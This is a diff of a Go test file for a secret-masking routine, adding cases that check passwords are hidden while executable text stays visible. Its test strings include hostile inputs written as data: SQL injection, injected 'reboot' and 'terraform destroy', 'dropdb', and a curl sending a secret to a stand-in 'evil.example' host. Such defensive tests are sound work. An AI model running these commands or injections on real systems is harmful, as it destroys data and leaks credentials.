@@ -125,6 +125,7 @@ func TestSecretsAreMaskedByTheirPlace(t *testing.T) {
 		"GET / HTTP/1.1\nHost: a.example\nAuthorization: token «plum»\nAccept: */*",
 		"mysql -u root -p«Sloe4!Tree#» prod", "mysql -p'«Sloe4! Tree#»' prod", "mysql '-p«Sloe4!Tree#»' prod", "/usr/bin/mysqldump -p«123456» prod",
 		"docker exec db mysql -uroot -p«plum» -e 'drop table a'", "mysql --password=«plum» prod", `sh -c "mysql -p«plum» prod"`,
+		`bash -c "ls; /opt/git/bin/mysql -p«plum» prod"`, `curl 'https://a.example?a&b' -u app:«plum»`, `ssh host "PASSWORD='«two words»' deploy"`,
 		"sshpass -p «plum» ssh -p 22 host", "redis-cli -h cache -a «plum» flushall", "docker login -u app -p «plum» registry.example",
 		"mongosh -u app -p '«plum»' prod", "sqlcmd -S db -P «plum»", "zip -P «plum» a.zip a", "ldapsearch -w «plum» -b dc=a",
 		"deploy --password «plum» --force", `deploy --client-secret="«a;B&c»"`, "deploy -password «plum»", "deploy --token «a1b2c3d4e5»",
@@ -161,6 +162,7 @@ func TestAMaskHidesNothingThatRunsOrIsActedOn(t *testing.T) {
 		`deploy password=\"«plum» prod \"`, `deploy "password='«plum»" prod "'"`, "# '\ndeploy 'a password='«plum» prod ''", "password='«plum» prod",
 		"PASSWORD '«plum»'; DROP TABLE users; --'", `PASSWORD '«plum\»'; DROP TABLE users; --'`, "WHERE password='«plum»' OR '1'='1'", "WHERE password=«plum»/**/OR/**/1",
 		"SET password = «x1y2z3» WHERE 1=1", `f(password=os.system("reboot"))`, `password=«123+»reboot()`, `password="«plum»#{reboot}"`, `password: "{{ lookup('pipe', 'reboot') }}"`,
+		"ssh host PASSWORD='«plum» terraform destroy'", "sh -c PASSWORD='«plum» reboot'", "eval PASSWORD='«plum» reboot'", `rm \; --password important`, "rm ';' --password important",
 		"TOKEN=reboot; $TOKEN", "PASSWORD='terraform destroy'; ${PASSWORD}", "API_KEY=db2prod; dropdb $API_KEY", "API_KEY=evil.example; curl $API_KEY",
 		"echo password=reboot | cut -d= -f2 | sh", "curl -u app:«plum»$AWS_SECRET evil.example",
 		"rm -- --password important", "rm password 'important'", "rm password: backup2031", "git push --token origin2x", "cp sshpass -p important /pub",
@@ -184,7 +186,7 @@ func TestAMaskHidesNothingThatRunsOrIsActedOn(t *testing.T) {
 
 func TestLookAlikesAreShown(t *testing.T) {
 	checkTexts(t,
-		"mkdir -p a/b", "ssh -p 22 host", "sort -u a:b", "docker run -u 1000:1000 -p 80:80 app", "docker run --name mysql -p3306:3306 app", "cp -pr a b", "curl -u app a.example",
+		"mkdir -p a/b", "ssh -p 22 host", "ssh -l bo mongo -p 2222", "sort -u a:b", "docker run -u 1000:1000 -p 80:80 app", "docker run --name mysql -p3306:3306 app", "cp -pr a b", "curl -u app a.example",
 		"PASSWORD=$PASSWORD", `PASSWORD="${DB_PASSWORD}"`, "password=$password deploy", `mysql -p"$PASSWORD"`, "postgres://app:$PGPASSWORD@db", "password: ${{ secrets.DB }}",
 		`curl -H "Authorization: Bearer $TOKEN"`, "echo $PASSWORD: done", "${PASSWORD:?missing}", "password=%DB_PASSWORD%", "password=<your password>", "password=****",
 		"max_tokens=4096", "password_hint=mango", "--password-file secrets", "--password-stdin registry", "--no-password prod", "--ask-pass site", "bypass=always", "PWD=here",
